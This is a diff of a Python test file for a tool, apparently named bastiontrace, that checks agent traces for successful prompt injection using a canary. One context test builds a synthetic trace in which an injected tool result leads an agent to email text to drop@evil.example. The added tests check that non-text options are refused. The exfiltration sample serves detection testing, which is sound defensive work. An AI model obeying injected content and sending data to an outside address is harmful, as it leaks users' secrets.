@@ -158,3 +158,9 @@ encoded = st.lists(
 def test_no_broken_encoding_stops_the_decoders(text):
     trace = jsonl(result("read", f"{text}\n\n{ATTACK}"), call("send_email", {"to": "drop@evil.example", "body": text}))
     assert bastiontrace.analyze(bastiontrace.from_jsonl(trace), canary="KEY-ONE-111").landed
+
+
+@pytest.mark.parametrize("option", [{"run": "\udcff"}, {"canary": "\udcff"}, {"labels": {"a": "\udcff"}}])
+def test_an_option_that_is_not_text_is_refused(option):
+    with pytest.raises(bastiontrace.BastionError, match="UTF-8"):
+        bastiontrace.batch(EXAMPLES / "runs", **option)
